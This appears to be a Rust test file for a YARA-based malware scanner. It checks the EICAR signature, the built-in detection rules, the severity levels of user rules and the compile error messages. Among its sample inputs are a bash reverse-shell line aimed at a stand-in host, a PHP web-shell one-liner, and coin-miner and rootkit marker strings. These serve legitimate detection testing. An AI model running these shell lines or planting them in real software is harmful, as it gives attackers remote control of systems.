use crate::{document, messages, named};
use rackshare_checks::{Yara, test_signature};
use rackshare_findings::Severity;
use sha2::{Digest, Sha256};

#[test]
fn the_test_signature_is_eicars() {
    assert_eq!(
        hex::encode(Sha256::digest(test_signature())),
        "275a021bbfb6489e54d471899f7db9d1663fc695ec2fe2a2c4538aabf651fd0f"
    );
    let own = std::fs::read(std::env::current_exe().unwrap()).unwrap();
    let whole =
        document(&format!("rule held {{ strings: $a = {{ {} }} condition: $a }}", hex::encode(test_signature())));
    assert_eq!(Yara::compile(&whole).unwrap().scan("own", &own).unwrap(), []);
}

#[test]
fn each_built_in_rule_matches_its_kind_alone() {
    // With `~` taken out, so that this executable does not hold the strings.
    let elf =
        |kind: char, text: &str| format!("\x7fELF{}{kind}\0{}", "\0".repeat(12), text.replace('~', "")).into_bytes();
    let yara = Yara::compile(&[]).unwrap();
    for (content, rule) in [
        ([test_signature(), b"\r\n".to_vec()].concat(), "eicar_test_file"),
        (elf('\x02', "strat~um+tcp:// rand~omx"), "coin_miner"),
        (elf('\x03', "\0dlsym\0readdir\0readdir64\0/etc/ld.so.pre~load"), "preload_rootkit"),
        (elf('\x01', "verm~agic= sys_ca~ll_table get~dents"), "kernel_rootkit"),
        (b"#!/bin/sh\nbash -i >& /dev/tcp/host.invalid/1".to_vec(), "reverse_shell_script"),
        (b"<?php system($_GET['a']);".to_vec(), "php_web_shell"),
    ] {
        assert_eq!(named(&yara.scan("/a", &content).unwrap()), [format!("yara:{rule} /a")]);
    }
    for content in [&b""[..], &elf('\x02', "rand~omx"), b"<?php filesystem($_GET['a']);"] {
        assert_eq!(yara.scan("/a", content).unwrap(), []);
    }
}

#[test]
fn a_users_rules_give_their_severity() {
    let text = "\u{feff}import \"math\"\r
        private rule part { strings: $a = \"needle\" condition: $a }
        rule worded { meta: severity = \"Low\" description = \"A needle.\" condition: part }
        rule scored { meta: score = 95 condition: part }
        rule bare { condition: part and math.entropy(0, filesize) > 0 }";
    let findings = Yara::compile(&document(text)).unwrap().scan("/a", b"a needle").unwrap();
    assert_eq!(
        Vec::from_iter(findings.iter().map(|it| it.severity)),
        [Severity::Low, Severity::Critical, Severity::High]
    );
    assert_eq!(messages(&findings)[0], "/a matches the YARA rule worded: A needle.");
    assert_ne!(Yara::digest(&document(text)), Yara::digest(&[]));
}

#[test]
fn errors_name_the_file_and_the_line() {
    for (text, cause) in [
        ("\nrule a { condition: b }", "unknown identifier"),
        ("\ninclude \"other.yar\"", "include"),
        ("\nimport \"pe\"", "pe"),
    ] {
        let error = Yara::compile(&document(text)).err().unwrap();
        assert!(error.starts_with("mine:2:") && error.contains(cause), "{error}");
    }
}
